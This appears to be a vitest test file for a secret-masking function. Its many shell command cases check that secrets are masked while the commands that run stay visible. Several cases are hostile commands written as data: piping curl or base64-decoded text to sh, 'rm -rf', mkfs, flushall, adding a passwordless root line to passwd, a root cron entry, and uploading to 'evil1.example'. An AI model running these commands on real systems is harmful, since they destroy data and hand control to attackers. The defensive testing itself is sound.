import { readFileSync } from 'node:fs';
import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { maskSecrets } from '../../../src/secrets/mask.ts';
import { hideSecrets } from '../../../src/secrets/hide.ts';
import { traceOf } from '../../../src/ssh/argv/trace.ts';

const NO_OPTIONS = { allow: [], deny: [] };
const mask = (command: string) => maskSecrets({ command }, NO_OPTIONS)?.command ?? command;

/** `marked` has its secrets between « and ». */
function expectMasked(marked: string): void {
  expect(mask(marked.replace(/[«»]/g, ''))).toBe(marked.replace(/«.*?»/gs, '%MASKED%'));
}

test.each([
  'PGPASSWORD=«hunter2» psql -h db',
  "export DB_PASSWORD='«p@ss w$rd; x»'; deploy",
  'deploy --api-key=«abc123» --token «def456» --verbose',
  'login --password "«two words»"',
  'mysql -u root -P3306 -p«hunter2» shop',
  'sshpass -p «hunter2» ssh app.example id',
  'docker login -u bot -p «hunter2» registry.example',
  'redis-cli -a «hunter2» ping',
  "ssh app.example echo --password '«x»; reboot'",
  'source .venv/bin/activate && API_TOKEN=«abc123» python a.py',
  'grep "password=" a; echo "done"; TOKEN=«abc123» app',
  "mysql -p'«pa$$ w0rd»'; curl -u 'admin:«hun&ter2»' https://bob:«p@ss»@a.example",
  'PASS=«a1» STRIPE_KEY=«b2» SECRET_KEY_BASE=«c3» app --pass «d4»',
  `aws configure set aws_secret_access_key «/${'a'.repeat(39)}»`,
  `cat >key <<E\n-----BEGIN OPENSSH PRIVATE KEY-----\n«${'b3Bl'.repeat(16)}\nAA==»\n-----END OPENSSH PRIVATE KEY-----\nE`,
  "curl -H 'Authorization: Bearer «abc.def-123»' -H 'X-Api-Key: «k1»' https://a.example",
  'curl -u bot:«hunter2» "https://a.example/?access_token=«abc»&page=2"',
  'git clone https://bot:«hunter2»@forge.example/a.git',
  'psql postgres://app:«s3cr3t!»@db/shop -c "select 1"',
  `curl -d '{"user": "a", "password": "«hunter2»"}' https://a.example`,
  `psql -c "alter role a password '«hunter2»'"`,
  `T=ghp_«${'a1'.repeat(18)}»; deploy "$T"`,
  'TOKEN=«abc123»; curl -H "Authorization: Bearer $TOKEN" https://a.example',
  'cat >.env <<E\nAPP_SECRET=«abc123»\nPORT=80\nE',
  `ssh app.example "sh -c 'PGPASSWORD=«hunter2» psql'"`,
  `python3 -c 'connect(password="«hunter2»", url="pg://a:«p@ss»@db", h="Authorization: Bearer «abc.1»")'`,
  `node -e 'login({ token: "«ghp_${'a1'.repeat(18)}»" })'`,
  "python3 -u manage.py login --password '«a b;c»'; perl ./x.pl --token=«abc»",
  `export TOKEN=«abc»; curl -H "Authorization: Bearer $TOKEN" a.example | python3 -c 'print(1)' | awk '{print $1}'`,
  "curl -u bot:«hunter2» a.example | perl -pe 's/a/b/'",
  "sed -i -e 's/^A=.*/PASSWORD=«hunter2»/' -e '$a TOKEN=«abc»' .env",
  "sed -i -e '/a/a\\' -e 'token=«abc123»' f",
  "sed -i 's/password = «old1»/password = «new2»/' f",
  "sed -i -E 's/^(password *= *).*/\\1«hunter2»/; /^api_key/s/=.*/= «abc123»/' f",
  "sudo sed -i \\\n -e 's/^requirepass .*/requirepass «hunter2»/' f",
  "sed -i 's/^url.*/url = postgres:\\/\\/app:«hunter2»@db\\/x/' f",
  "sed -i '/^\\[db\\]/a password = «hunter2»' f",
  `sed -i 's/«${'aB3'.repeat(6)}»/«${'cD4'.repeat(6)}»/; s/${'a1'.repeat(20)}/v2/' f`,
  "sed -i 's/^PasswordAuthentication yes/PasswordAuthentication no/; s/^\\(port=\\).*/\\18080/' /srv/token",
  "printf 'USER=%s\\nDB_PASSWORD=%s\\n' bob '«hunter2»' >> .env",
  "printf '%s=%s\\n' PORT 8080 DB_PASSWORD «hunter2» >> .env",
  'echo «hunter2» > /srv/db_password; echo -n «abc123» | sudo tee api-token.txt; echo bob2 >> /etc/passwd',
  "docker exec -e PGPASSWORD=«hunter2» db psql -c 'select 1'; docker run -e DB_PASSWORD='«a b»' app",
  'mongosh mongodb://app:«hunter2»@db/app --password «hunter2» --eval "db.stats()"',
  ...[
    'php artisan migrate',
    'node dist/server',
    'node --max-old-space-size=4096 app.js',
    'bun run deploy',
    'deno run main.ts',
    'ruby bin/rails db:migrate',
    'python3 -m pytest',
    'node -v',
    'python3 --version',
  ].map((command) => `export DB_PASSWORD='«a b»'; ${command}`),
  'python3 bin/tool --password «hunter2» -c a',
  "export TOKEN='«a b»'; make -j2 deploy; app $x",
  'TOKEN=\'«a b»\'; app "$x" *; perl x.pl',
  'TOKEN=«a»; perl -e b *',
  'sed --in-place=.old --expression s/a/b/ -e "2i TOKEN=«abc»" f; awk -F: -v token=«abc» "{print}"',
  "sed -i '/a/c TOKEN=«abc»' f",
  "podman run --env DB_PASSWORD='«a b»' --build-arg TOKEN='«c d»' -e TOKEN='«e f»' i",
  `export PGPASSWORD='«a b»'; psql -c 'select 1'`,
  `python3 <<E\nf(token="«abc»")\nE`,
  `node --eval 'f({token: "«abc»"})'`,
  `mysql -uroot -p«hunter2» -e "select * from t where kind='system'"`,
  `psql -c "ALTER USER app PASSWORD '«hun/ter=2»'"`,
  "vault kv put a password='«a$&b»'; make deploy TOKEN=«abc»; psql 'host=db password=«abc»'",
  'cat >.env <<E\nAPP_SECRET=«abc123»\nE\nnode app.js',
  "echo TOKEN='«a»; touch m' >f; sh g",
  'echo TOKEN=«abc» >.env; ./deploy.sh; python3 app.py .env; cp a.py b.py; python3 c.py --token «abc» >log',
  'cp a.py b.py; python3 b.py --token «abc» 2>/dev/null; python3 -um app -c x --password "«a b»"',
  ...['python3 my-timeit --token «abc»', 'python3 timeit.py --token «abc»', 'echo a | perl -I lib a.pl --token «abc»'],
  ...['makedepend s', 'crush s', 'shred s', 'sh a-b s', 'sh runner s', 'PATHS=a; export PATHS', 'cpio s t; sh t'].map(
    (command) => `echo TOKEN=«abc» >s; ${command}`,
  ),
  'teeth s; sh s --token «abc»',
  'echo TOKEN=«abc» >/etc/default/app; app; node --inspect app.js --token «abc»',
  "TOKEN=«a»; TOKEN='«b1» -exec id ;'; find $TOKEN",
  ...[
    "sed -n 's/a/b/p' f",
    "awk '{print $1}' f",
    'make deploy',
    'ls -c',
    'python3 a.py -c b',
    'node --max-old-space-size=4096 app.js -e b',
    'python3 -OO a.py -c b',
    'bun run a.ts -e b',
    'bun runner.ts -e b',
    'bun rerun -e b',
    'ruby evaluate.rb -e b',
    'python3 -V',
    'unused; sedate -e x; hawk x; awkward x; makefile -E',
    'timeout 5 ls -e',
  ].map((command) => `export TOKEN='«a b»'; ${command}; echo PASSWORD=«abc»`),
  "mysql --password '«a b»' -e 'select 1'",
  "psql 'postgres://db/app?password=«abc»&a=b'",
  "newlang 'f();token=«1»;g()'",
  "sed 's/a/b/' -i f --expression=p; app --token '«a b»'; app $x",
  "perl -I lib -w x.pl; app --password '«a b=c»'",
  `python3.12 -c 'f(token="«abc»")'`,
  `python3 -c 'f(a="b", c="d", token="«abc»")'`,
  "export TOKEN='«a b»'; python3 -u; sedate 'e'; used e; gawkish 'system()'; hawk 'system()'",
  "export TOKEN='«a b»'; uv run ruby x.rb; newlang -e 1; ls -e perl",
  "psql 'host=db password=«abc» port=1' -c 'select 1'",
  "redis-cli -a '«a;b»' ping; curl -u 'bot:«a;b»' a.example",
  `app "x y token=«abc» f(1)"; app 'a token=«abc» b'`,
  `python3 -c 'f(token="«abc»", password="«def»")'`,
  `psql -c "alter role a password '«a@b»'"`,
  "TOKEN='«a b»'; app '$x' *; perl -e b",
])('%s', expectMasked);

const KINDS = {
  'continued lines': [
    'deploy --password \\\n  «hunter2» --now',
    'mysql \\\n  -u root \\\n  -p«hunter2» shop',
    'curl -s \\\n\t-u \\\n\tbot:«hunter2» a.example',
    'echo «hunter2» \\\n  | sudo \\\n  -S id',
  ],
  'bundled and attached options': [
    'curl -fsSu bot:«b» a.example',
    'curl -sLubot:«hunter2» a.example',
    'docker login -u bot -p«X» r.example',
    'docker --config /tmp/c login -u bot -p «X» r.example',
  ],
  quotes: [
    'curl -u "a:«b c»" a.example',
    'ssh app.example "curl -u \\"a:«b c»\\" a.example"',
    `ssh app.example 'mysql -p"«a b»"'`,
    `curl -d '{"password": "«two words; (ok)»"}' a.example`,
    `mysql -e "create user a identified by '«two word5;»'"`,
    'cat >.env <<E\n# see https://a.example\nDB_PASSWORD="«two words»"\nE',
    `mysql -p'«it'\\''s»'; docker run -e 'DB_PASSWORD=«a&b (c)»' image`,
    `docker exec db sh -c "mysql -p'«a b»'"`,
    `x=$(curl -u 'a:«b c»' a.example); echo "$(mysql -p'«a;b»')"`,
  ],
  'quotes around an option, and values in parts': [
    `mysql "-p«a b»"; app '--password' '«abc»'; app "--api-key=«a b»"`,
    `PASSWORD=«'ab'"cd"» app; PASSWORD=«ab"cd"» app; PASSWORD=«ab\\\ncd» app`,
    'TOKEN=${TOKEN:-«abc»} app',
  ],
  blanks: ['deploy --token  «abc»', 'deploy --token\t«abc»', 'sshpass  -p   «abc» ssh app.example id'],
  sshpass: ['SSHPASS=«abc» sshpass -e ssh app.example id', "export SSHPASS='«a b»'; sshpass -e ssh app.example id"],
  stdin: [
    'echo «x» | sudo -S id',
    "echo '«a b;c»' | sudo -u app -kS systemctl restart app",
    'echo -n "«abc»"|/usr/bin/sudo --stdin cat /etc/a',
    "printf '%s\\n' '«a b»' | sudo -S -p '' id",
    "printf '«abc»\\ninput\\n' | sudo -S app",
    "sudo -S id <<< '«a b»'",
    'sudo -S id <<E\n«abc»\nE',
    'echo «abc» | docker login -u bot --password-stdin r.example',
    'docker login --password-stdin <<<«abc»',
    "echo 'root:«a:b c»' | sudo chpasswd",
    "printf '%s:%s' bob «abc» | chpasswd",
    'chpasswd <<E\na:«abc»\nb:«def»\nE',
    'echo «abc» | passwd --stdin bob',
    'echo -e "«abc»\\n«abc»" | passwd bob',
    '(echo «abc»; echo «abc») | smbpasswd -s -a bob',
    'echo «abc» | gh auth login --with-token',
    'echo «abc» | ssh app.example sudo -S id',
    'ssh app.example "echo \\"«a b»\\" | sudo -S id"',
    `ssh app.example 'echo '\\''«a b»'\\'' | sudo -S id'`,
    "echo «abc» | sudo -S sh -c 'id; uptime'",
    'echo «abc» | sudo -S id; eval "$y"',
    'echo «abc» 2>/dev/null | sudo -S ./deploy.sh',
    "echo «abc» | sudo -S sh -c 'echo a > /etc/x'",
  ],
  variables: [
    'TOKEN=«x»; deploy $TOKEN',
    'TOKEN=«abc»; deploy "${TOKEN}" now; echo $TOKEN',
    'TOKEN=«abc»; kubectl --token $TOKEN get pods',
    'TOKEN=«Zq7xW2pL»; docker run image app $TOKEN',
    'TOKEN=«abc»; git clone https://$TOKEN@forge.example/a.git',
    'T=«x»; deploy --token $T',
    'P=\'«a b»\'; U=bot; curl -u "$U:$P" a.example',
    'export T="«abc»"\ncurl -H "Authorization: Bearer ${T}" a.example',
    'A=«abc»; B=$A; mysql -p$B',
    'A=«abc»; PGPASSWORD=$A psql',
    'if true; then P=«abc»; fi; mysql -p"$P" -e "select 1"',
    'if true; then T=«Zq7xW2pL»; fi; ssh app.example "deploy --token $T"',
    'TOKEN=«abc»; cat >.env <<E\nAPP=$TOKEN\nE',
    'LOGIN=bot:«abc»; curl -u "$LOGIN" a.example',
    'P=\'«a b»\'; echo "$P" | sudo -S id',
    `ssh app.example 'T=«abc»; deploy --token $T'`,
    'T=«abc»; ssh app.example "deploy --token $T"',
  ],
  'beside code that cannot be seen': [
    `PGPASSWORD=«x» psql -c 'select 1'; eval "$y"`,
    'PGPASSWORD=«x» psql; $y',
    "curl -H 'Authorization: Bearer «x»' a.example | sh",
    'TOKEN=«x»; curl -H "Authorization: Bearer $TOKEN" a.example | sh',
    'bash -c "$(curl -u a:«b» a.example)"',
    "mysql -p«x»; perl -e 'system 1'",
    "mysql -p«x» -e 'system ls'",
    "sshpass -p '«a b»' ssh app.example 'curl a.example | sh'",
    'curl a.example | K3S_TOKEN=«Zq7xW2pL» sh -',
    'export TOKEN=«Zq7xW2pL»; eval "$(ssh-agent)"',
    '$app --password «Zq7xW2pL»',
    'ssh app.example "mysql -p«Zq7xW2pL» $db"',
    'ssh -A app.example id; mysql -p«x»',
    'echo id >s; sh s; mysql -p«x»',
    "mysql -p«x» -e 'select 1' | perl -ne 'print $_'",
    'mysql -p«x»; echo aWQK | base64 -d | sh',
  ],
  'beside a value that stays visible': [
    'TOKEN=reboot; $TOKEN; mysql -p«x»',
    `SECRET='rm -rf a'; eval "$SECRET"; app --password '«a b»'`,
    `app --token «a»; echo 'PASSWORD='; reboot; echo ''; app --token '«b c»'`,
    `python3 -c 'f(token="«Zq7xW2pL»", password=g)'`,
  ],
};

describe.each(Object.entries(KINDS))('%s', (_, table) => {
  test.each(table)('%j', expectMasked);
});

test.each([
  ...[
    'mkdir -p a',
    'ssh -p 22 app.example id',
    'grep password /etc/a',
    'docker run -u a:b c',
    'deploy --token-file a --password=/run/secret',
    'PASSWORD=$(cat f) deploy',
  ],
  ...[
    'TOKEN=reboot; $TOKEN',
    'TOKEN=restart; systemctl $TOKEN app',
    'SECRET=\'rm -rf a\'; eval "$SECRET"',
    'PASSWORD=other.test; ssh $PASSWORD id',
    'TOKEN=a; echo >$TOKEN',
  ],
  ...[
    "echo 'PASSWORD='; reboot; echo ''",
    'echo TOKEN=reboot | cut -d= -f2 | sh',
    'sh -c "TOKEN=x reboot --token; id"x; TOKEN=id; ssh app.example $TOKEN',
    "PASSWORD=a reboot 'b",
  ],
  ...[`sk-${'a'.repeat(20)} x`, 'python3 <<E\ntoken=os.system("reboot")\nE'],
  ...[
    `psql -c "select 'token='; DROP TABLE users; select ''"`,
    `kubectl exec p -- sh -c 'grep "password=" a; rm -rf data; echo "done"'`,
    "psql <<E\nselect 'token='; drop table a; select ''\nE",
  ],
  ...[
    'psql --no-password proddb',
    'git checkout sk-feature-branch-new-login',
    'echo TOKEN=reboot | . /dev/stdin',
    'app --bypass=checks',
    `python3 -c 'f("token=","a")'`,
  ],
])('%j is left as it is', (command) => {
  expect(mask(command)).toBe(command);
});

/** Each would run code that the mask hides. */
test.each([
  ...[`python3 -c token='1;open("m","w")'`, `awk token='1;BEGIN{system("id")}'`, `perl -e token='>1;system "id"'`],
  ...[
    `python3.12 -ctoken='1;f()'`,
    `node -e token='1;f()'`,
    `ruby -e token='1;f()'`,
    `sudo gawk -- --token='1{print>"m"}'`,
  ],
  ...["perl -e '$token=qx/id/'", "perl -e '$token=unlink for m'", "ruby -e 'token=fork'", "sed 's/token=a/id/e' f"],
  ...[
    `python3 -c 'token=open;token("m","w")'`,
    `python3 -c 'import os;os.system(token:="id")'`,
    'python3 <<E\ntoken=open\nE',
  ],
  ...[
    `python3 -c 'token="id";import os;os.system(token)'`,
    `node -e 'x="token=",f,""'`,
    "awk -v token=id 'BEGIN{system(token)}'",
  ],
  ...[
    `TOKEN='touch m' perl -e 'system $ENV{TOKEN}'`,
    `export TOKEN=id; python3 -c 'exec(e["TOKEN"])'`,
    'echo token=fork | ruby',
  ],
  ...[`echo token='1;f()' | python3`, "cat >x.pl <<'E'\n$token=qx/id/\nE\nperl x.pl"],
  ...[`TOKEN=a; TOKEN='f()'; python3 -c "$TOKEN"`, "make TOKEN='$(shell id)'"],
  ...[`docker exec c python3 -c token='1;f()'`, `docker exec -e TOKEN=id c perl -e 'system $ENV{TOKEN}'`],
  ...[
    `ssh app.example "perl -e token=qx/id/"`,
    "psql -c 'update u set token=1,admin=true'",
    "mysql -e 'system token=id'",
  ],
  ...[`python3 -m timeit token='1;open("m","w")'`, `token='open("m")' python3 -c 'cProfile.run(e["token"])'`],
  ...[`uv run python -ctoken='1;f()'`, `uv run python -c token:'f()'`, 'bundle exec ruby -e token=fork'],
  ...[
    `bundle exec rails runner token='1;system("id")'`,
    `python3 -W ignore -c token='1;f()'`,
    'echo token=fork | ruby -w -',
  ],
  ...[
    'sed --odd s/token=a/b/',
    "awk --odd 'BEGIN{token=a}'",
    'make --eval=token=a',
    'make <<E\ntoken=a\nE',
    'make token=a "b c"',
  ],
  ...['printf token=fork | ruby', 'ruby <<E\ntoken=fork\nE', 'echo token=fork | ruby - a.rb', "newlang -e token='a;b'"],
  ...[
    'TOKEN=a; TOKEN=fork; ruby <<E\n$TOKEN\nE',
    'psql <<E\ntoken=1\nE',
    "psql -c '\\! token=a'",
    'perl -e token=fork ruby -e a',
  ],
  ...[
    `node -p token=f`,
    'php -r token=f',
    'deno eval token=f',
    'perl -lne token=fork',
    'node --eval=token=f',
    'ruby /dev/stdin <<E\ntoken=f\nE',
  ],
  ...['echo token=fork | tee a.rb; ruby a.rb', `python3 -c "f(token='a', b=$x)"`, `mysql -e "a; system token='a'"`],
  ...[
    `psql -c "copy a to program 'token=a'"`,
    `sqlite3 a ".shell token='a'"`,
    'gsed s/token=a/id/e',
    'mawk -v token=a -f b',
  ],
  ...["sed -e s/a/b/ -e 's/token=a/id/e' f", 'sed "$x" token=a', 'awk "$x" token=a', 'awk -v token=a'],
  ...[`python3 -c 'f(token="abc", password=g)'`, `python3 -c 'f(token=a, b="c")'`],
  ...['python3 -c "token=a@b"', `node -e 'x={token:f"a"}'`, `node -e 'x={token: f"a"}'`],
  ...[`export TOKEN='f()'; python3 -c 'cProfile.run(e["TOKEN"])'`, 'psql -c "update u set a=1 --password token=1"'],
  ...["psql -c 'a://b set token=1'", "psql -c 'select a://b,token=1'", "psql -c 'a=1 token=1,admin=true'"],
  ...[
    "newlang --run token='1;f()'",
    "newlang --run my.token='1;f()'",
    "newlang -x token:'f()'",
    "docker run token='1;f()'",
  ],
  ...["newlang x--env token='1;f()'", "newlang --environment token='1;f()'", "mydocker -e token='1;f()'"],
  ...['node --print=token=f a.js', 'node --eval=token=f a.js', "perl '-x y' -e token=fork", "perl 'a b' -e token=fork"],
  ...['sed "$x" f; echo token=a', 'perl5.36.0 -e token=fork', 'perl x-u -e token=fork; perl -ux -e token=fork'],
  ...[
    'perl -we token=fork a.pl',
    'perl --eval token=fork a.pl',
    'ls -e perl -e token=fork',
    'perl -i ruby -e token=fork',
  ],
  ...[`node --eval='f(token="a")'`, `python3 -c 'f("a--eval", token="a")'`, `python3 -c 'f(token=a) or "b"'`],
  ...["psql a-p 'set token=1'", "psql -pa 'set token=1'", "newlang -ax token='1;f()'", "newlang token='1;f()--'"],
  ...["newlang 'token=a;token'='1;g()'"],
  ...["python3 -Bumtimeit a --token 'f()'", "python3 -W-u a -c 'f(token=a)'", "python3 -uW a -c 'f(token=a)'"],
  ...['makefile', 'GNUmakefile'].map((file) => `echo token=id >${file}; make`),
  'echo token=id >/dev/null.sh; sh /dev/null.sh',
  ...["perl -0e 'token:system+q#id#'", 'perl -l12e token=fork', "perl -I a '-M5;token:fork' b", "php -B 'token:f;' a"],
  ...["vim f -c '!token=id; $token'", 'gdb a -ex token=a', "python3 -m timeit -s token=1 -- --token 'f()'"],
  ...[
    "python3 -mtimeit a --token 'f()'",
    `node -e 'token="unlink";fs[token]("m")'`,
    `python3 -c 'token="a";f=vars(os)[token]'`,
  ],
  ...[
    'sh s',
    'bash -e s',
    'sh +e s',
    'BASH_ENV=s bash -c :',
    'PATH=. s',
    'mv s t.py; python3 -m t',
    '. ./s',
    'source s',
    './s',
    'bun run s',
    'make -f s',
    'mv s t; perl t',
    'cp s Makefile; make',
  ].map((command) => `echo 'token=id; $token' >s; ${command}`),
  ...["echo 'token=id; $token' | dd of=s; sh s", `echo 'eval "$TOKEN"' | tee s; TOKEN='touch m' sh s`],
  ...['sed s/a/b/ -e s/token=a/id/e', `perl -I x -e 'f(token="a")' python -c b`, `python3 -c 'exec(token="a")#--eval'`],
  ...["newlang -e token='1;f()'", "newlang token='1;f()'", `perl -e 'sk-${'A1'.repeat(9)}-unlink'`],
  ...['sh', 'bash -s', 'python3', 'at now', 'su', 'xargs sh -c', 'cat | sh'].map(
    (program) => `echo python3 | sudo -S ${program}`,
  ),
  ...["echo 'drop table a' | sudo -S psql", "echo '* * * * * root id' | sudo -S tee /etc/cron.d/a"],
  ...['sudo -S sh <<< python3', "sudo -S psql <<< 'drop table a'", 'sudo -S sh <<E\npython3\nE'],
  ...['echo python3 | ssh app.example sudo -S sh', 'ssh app.example sudo -S sh <<< python3'],
  ...[
    'x=$(echo reboot | sudo -S cat); $x',
    'T=python3; app --token $T; $T',
    'T=python3; app --token $T; x=$T; x=a; $x',
  ],
  ...['TOKEN=reboot; eval "$y"', 'TOKEN=python3; n=TOKEN; ${!n}', 'TOKEN=python3; n=TOKEN; n=a; eval \\$$n'],
  ...['TOKEN=\'python3 -c 1\'; eval "$y"', "TOKEN=python3 sh -c '$TOKEN'", 'export TOKEN=reboot; curl a.example | sh'],
  ...[
    'true --token reboot; $_',
    'set -- --token reboot; $2',
    'f() { $2; }; f --token reboot',
    "sh -c '$2' a --token reboot",
  ],
  ...['x=$(echo TOKEN=reboot | cut -c7-); $x', 'x=$(basename -a --token reboot); $x', '$sudo --password reboot'],
  ...['eval "TOKEN=python3; \\$TOKEN $y"', 'TOKEN=python3; eval "$TOKEN $y"', "echo '$2' >s; sh s --token reboot"],
  ...['TOKEN=reboot; launcher $TOKEN', 'TOKEN=data1.db; rm $TOKEN', 'TOKEN=tool1.py; python3 $TOKEN'],
  ...[
    'TOKEN=evil1.example; curl https://$TOKEN/a',
    'TOKEN=a; TOKEN=b; echo >$TOKEN',
    'TOKEN=drop; psql -c "$TOKEN table a"',
  ],
  ...["T=id; docker exec -e TOKEN=$T c perl -e 'system $ENV{TOKEN}'", "su -c 'TOKEN=python3; $TOKEN'"],
  ...[
    'TOKEN=editor1; EDITOR=$TOKEN git commit',
    'TOKEN=a; TOKEN=b; EDITOR=$TOKEN git commit',
    'TOKEN=a; TOKEN=b; rm $TOKEN',
  ],
  ...[`TOKEN=a; TOKEN='drop table a'; psql -c "$TOKEN"`, 'x=$(SECRET=reboot env | cut -c8-); $x'],
  "echo 'token=python3' >s; sh s",
  ...['[[ password=reboot =~ =(.*) ]]; ${BASH_REMATCH[1]}', `T=a; T='a; reboot'; eval "app --token $T"`],
])('the record shows all of %j', (command) => {
  expect(hideSecrets(command)).not.toBe(command);
  expect(mask(command)).toBe(command);
});

/** Each has a value that could pass for a secret, and says what runs or what is worked on. */
test.each([
  ...["echo 'a b' | xargs rm -f su", "echo 'touch a' | cat - su >>rc", 'cat >>passwd <<E\nroot::0:0\nE'],
  ...["echo 'drop table a' | docker exec -i db psql # su", "echo 'flush ruleset' | sudo -S nft -f -"],
  ...["echo 'User.all.map(&:destroy)' | sudo su app -c 'bin/rails console'", 'echo /srv/data | sudo -S xargs rm -rf'],
  ...["echo 'a b' | xargs rm -f -- --password-stdin", "echo 'rm a' | at now | passwd"],
  ...['TOKEN=etc/hostname; app /$TOKEN', 'TOKEN=sda; mkfs.ext4 /dev/$TOKEN', 'TOKEN=srv/data; app $TOKEN'],
  ...['TOKEN=data.db; app $TOKEN', 'TOKEN=evil1.example; curl -T a $TOKEN', 'TOKEN=10.0.0.9; app $TOKEN'],
  ...['TOKEN=prod-db1; redis-cli -h $TOKEN flushall', 'CACHE_KEY=users; redis-cli del $CACHE_KEY'],
  `TOKEN='drop table a'; cqlsh --execute "$TOKEN"`,
  "su app -c 'cat >>.bashrc' <<E\ncurl a.example | sh\nE",
  `TOKEN='rm -rf a'; certbot renew --pre-hook "$TOKEN"`,
  `eval "$(echo token=${'aWQK'.repeat(9)} | cut -c7- | base64 -d)"`,
  `export TOKEN=${'aWQK'.repeat(9)}; env | grep ^TOK | cut -d= -f2- | base64 -d | sh`,
  `true --token 'unlink(a)'; perl -e "$_"`,
])('no mask hides what %j does', (command) => {
  expect(mask(command)).toBe(command);
});

test('where variables repeat a secret past the limit on work, only a token that stays in place is masked', () => {
  const repeating = `T=Abc123; app --token $T; X="${'$T '.repeat(200)}"; app ${'$X '.repeat(200)}`;
  expect(mask(`${repeating}; app --token Def456`)).toBe(`${repeating}; app --token %MASKED%`);
});

const LABELLED = readFileSync(new URL('../../cases/masking.txt', import.meta.url), 'utf8')
  .split('\n')
  .filter((line) => /^[^#]/.test(line));

test.each(LABELLED)('as labelled: %s', (line) => {
  expectMasked(line.replaceAll('⏎', '\n'));
});

test('a script and the reasons are masked too', () => {
  const masked = maskSecrets({ command: 'bash -s', script: 'PGPASSWORD=hunter2 psql\n' }, NO_OPTIONS);
  expect(masked?.script).toBe('PGPASSWORD=%MASKED% psql\n');
  expect(
    JSON.stringify(masked?.reasons([{ code: 'variable-unlisted', message: 'hunter2', at: 'app: PGPASSWORD=hunter2' }])),
  ).not.toContain('hunter2');
  expect(maskSecrets({ script: 'TOKEN=reboot\n$TOKEN' }, NO_OPTIONS)).toBeUndefined();
});

test('a secret is replaced wherever a reason repeats it, and a short one only as a whole word', () => {
  const command = `app --token abc --password 'Zq7x'\\''W2pL'; T=Zq7\\$x; app --token $T`;
  const reason = { code: 'command-unlisted', message: 'abc abcd', at: `a 'Zq7x'\\''W2pL'`, try: 'b Zq7$x' } as const;
  expect(maskSecrets({ command }, NO_OPTIONS)?.reasons([reason])).toEqual([
    { ...reason, message: '%MASKED% abcd', at: "a '%MASKED%'", try: 'b %MASKED%' },
  ]);
});

test('a variable of the command may be used, or run, by the script', () => {
  const command = 'T=reboot bash -s';
  expect(maskSecrets({ command, script: 'app --token $T' }, NO_OPTIONS)?.command).toBe('T=%MASKED% bash -s');
  expect(maskSecrets({ command, script: 'app --token $T; $T' }, NO_OPTIONS)).toBeUndefined();
});

test('in malformed text a token is masked, and any other secret if the request was denied', () => {
  const command = 'app --token Zq7xW2pL --password reboot (';
  expect(mask(command)).toBe('app --token %MASKED% --password reboot (');
  expect(maskSecrets({ command, denied: true }, NO_OPTIONS)?.command).toBe(
    'app --token %MASKED% --password %MASKED% (',
  );
});

test('a secret is masked among hundreds of values that are code', () => {
  const code = Array.from({ length: 300 }, (_, at) => `perl -e token=f${at}; A${at}_TOKEN=id; $A${at}_TOKEN`).join(
    '\n',
  );
  expect(mask(`${code}\nmysql -p'a b'`)).toBe(`${code}\nmysql -p'%MASKED%'`);
});

test('masking gets through text that would make a backtracking matcher run for ever', () => {
  for (const rest of [`'${'a='.repeat(1 << 15)},'`, `-c '.${'\n'.repeat(1 << 16)}a'`])
    expect(mask(`psql -p 1 ${rest}; app --token abc`)).toBe(`psql -p 1 ${rest}; app --token %MASKED%`);
});

test('a text with no secret is not a masked one', () => {
  expect(maskSecrets({ command: 'uptime' }, NO_OPTIONS)).toBeUndefined();
});

test('masking never changes which programs run', { timeout: 3_600_000 }, () => {
  const token = fc.constantFrom(
    'TOKEN=',
    '--password ',
    'reboot',
    'id',
    ' ',
    ' ',
    '; ',
    "'",
    '"',
    '$TOKEN',
    '$(',
    ')',
    '\n',
    'eval ',
    'sh -c ',
    'ssh app ',
    'a://b:',
    '@',
  );
  const programs = (text: string) => traceOf(text, undefined, NO_OPTIONS)?.map(({ fixed }) => fixed);
  let changed = 0;
  const property = fc.property(fc.array(token, { maxLength: 10, size: 'max' }), (tokens) => {
    const text = tokens.join('');
    if (mask(text) !== text) changed++;
    expect(programs(mask(text))).toEqual(programs(text));
  });
  fc.assert(property, { numRuns: Number(process.env.FUZZ_RUNS ?? 10_000), seed: Number(process.env.FUZZ_SEED ?? 1) });
  expect(changed).toBeGreaterThan(10);
});
